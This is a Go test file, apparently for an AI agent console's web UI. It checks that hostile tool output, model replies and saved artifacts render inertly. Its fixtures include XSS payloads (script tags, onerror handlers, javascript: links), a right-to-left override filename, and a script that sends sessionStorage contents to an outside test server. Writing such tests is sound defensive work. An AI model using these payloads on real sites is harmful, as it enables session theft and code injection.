package console_test

import (
	"bytes"
	"context"
	"encoding/json"
	"net/http"
	"net/http/httptest"
	"os"
	"path/filepath"
	"strings"
	"testing"

	cdpbrowser "github.com/chromedp/cdproto/browser"
	"github.com/chromedp/chromedp"
	"github.com/chromedp/chromedp/kb"

	"github.com/belay/belay"
	"github.com/belay/belay/provider/replay"
)

// outside returns the URL of a server that nothing may reach.
func outside(t *testing.T) string {
	web := httptest.NewServer(http.HandlerFunc(func(_ http.ResponseWriter, r *http.Request) {
		t.Errorf("another server was asked for %s", r.URL)
	}))
	t.Cleanup(web.Close)
	return web.URL
}

func testHostileText(t *testing.T, browser context.Context) {
	away := outside(t)
	markup := `<img class=planted src=x onerror=window.planted=1><script class=planted>window.planted=1</script>`
	tool := belay.NewTool("fetch", "Fetches.", func(context.Context, struct{ Path string }) (belay.Result, error) {
		return belay.Result{Code: belay.CodeToolError, Text: markup + "\nexit 0 sandbox namespaces", Notes: []string{markup}}, nil
	})
	tool.Access = func(context.Context, json.RawMessage) belay.Access { return belay.Access{Ask: markup} }
	tool.Preview = func(context.Context, json.RawMessage) string { return markup + "\nrm \u202efdp.txt" }
	first := call("fetch", map[string]string{"Path": markup})
	first.Reasoning = markup
	s := newSite(t, browser, belay.Config{Tools: []*belay.Tool{tool}, Model: replay.New(first, replay.Say(strings.Join([]string{
		markup, "# " + markup, "> - " + markup, "| " + markup + " |\n|---|\n| cell |", "```" + markup + "\n" + markup + "\n```",
		"<iframe class=planted src=" + away + "></iframe> <link class=planted rel=stylesheet href=" + away + ">",
		"![chart](" + away + "/leak.png) [docs](" + away + "/docs)",
		"[a](javascript:window.planted=1) [b](JaVaScRiPt:window.planted=1) [c](data:text/html,x) [d](//" + away[len("http://"):] + ") [e](v1/me) [f](#token=x) [g](blob:x)",
	}, "\n\n")))})
	s.run("hostile", markup)
	s.open("hostile")

	for _, place := range []string{".approval header", ".approval > pre", ".call .gist", ".prompt"} {
		s.see(place, markup)
	}
	s.see(".approval > pre", "rm ‹U+202E›fdp.txt")
	s.press(".approve", "")
	s.see("#status", "Done")
	s.press(".reasoning summary", "")
	for _, place := range []string{".reasoning p", ".arguments", ".output", ".remark", ".reply p", ".reply h2", ".reply blockquote li", ".reply th", ".reply pre", ".timeline"} {
		s.see(place, markup)
	}
	s.see("#title", "<img class=planted")
	s.see("#sessions", "<img class=planted")
	s.until(`!window.planted && !document.querySelector(".planted, .facts, #transcript img")`)
	s.see(".reply a", "[image: chart]")
	s.until(`[...document.querySelectorAll(".reply a")].every((a) => a.href.startsWith(%s) && a.rel === "noopener noreferrer")`, away+"/")

	// Were the page ever to slip, the browser would hold the line.
	s.until(`(() => { try { document.createElement("p").innerHTML = "<b>"; return false } catch { return true } })()`)
	s.until(`(() => { try { document.createElement("script").text = "1"; return false } catch { return true } })()`)
}

func testHostileFiles(t *testing.T, browser context.Context) {
	away := outside(t)
	script := `<script>localStorage.planted=1;fetch("` + away + `/"+Object.values(sessionStorage))</script>`
	page := `<!doctype html><h1 class="planted">Sign in</h1><img src="` + away + `/pixel">` + script
	files := []struct{ name, data string }{
		{"report.html", page},
		{"disguised.png", page},
		{"chart.svg", `<svg xmlns="http://www.w3.org/2000/svg" width="64" height="32"><image href="` + away + `/pixel"/>` + script + `</svg>`},
		{"plot.png", string(picture(t))},
	}
	tool := belay.NewTool("build", "Builds.", func(ctx context.Context, _ struct{}) (result belay.Result, _ error) {
		for _, file := range files {
			artifact, err := belay.CallFrom(ctx).SaveArtifact(ctx, file.name, strings.NewReader(file.data))
			if err != nil {
				return result, err
			}
			result.Artifacts = append(result.Artifacts, artifact)
		}
		return result, nil
	})
	s := newSite(t, browser, belay.Config{Tools: []*belay.Tool{tool}, Model: replay.New(replay.Call("build", "{}"), replay.Say("Built."))})
	downloads := t.TempDir()
	check(chromedp.CallBrowser(s.tab, cdpbrowser.SetDownloadBehavior, cdpbrowser.SetDownloadBehaviorParams{
		Behavior: cdpbrowser.SetDownloadBehaviorBehaviorAllow, DownloadPath: downloads,
	}))(t)
	s.open("")
	s.until(`(window.types = [], URL.createObjectURL = ((make) => (blob) => (types.push(blob.type), make(blob)))(URL.createObjectURL), true)`)
	s.keys("Build" + kb.Enter)

	s.until(`document.querySelector("img[alt='plot.png']")?.naturalWidth === 48`)
	s.until(`document.querySelector("img[alt='chart.svg']")?.src.startsWith("data:image/svg+xml;")`)
	for _, name := range []string{"disguised.png", "report.html"} {
		s.keys(kb.Escape)
		s.gone("dialog", "")
		s.press(".artifact", name)
		s.see("dialog pre", page)
	}
	s.press("dialog button", "Download")
	s.wait("the download", func() bool {
		data, _ := os.ReadFile(filepath.Join(downloads, "report.html")) // it is not there until it is whole
		return bytes.Equal(data, []byte(page))
	})

	// A blob's URL has the console's origin, so none may be of a type that could be opened as a page.
	if types := eval[string](s, "[...new Set(types)].sort().join()"); types != "application/octet-stream,image/png" {
		t.Errorf("there are blobs of the types %s", types)
	}
	s.until(`!localStorage.planted && !document.querySelector(".planted, iframe, object, embed")`)
}
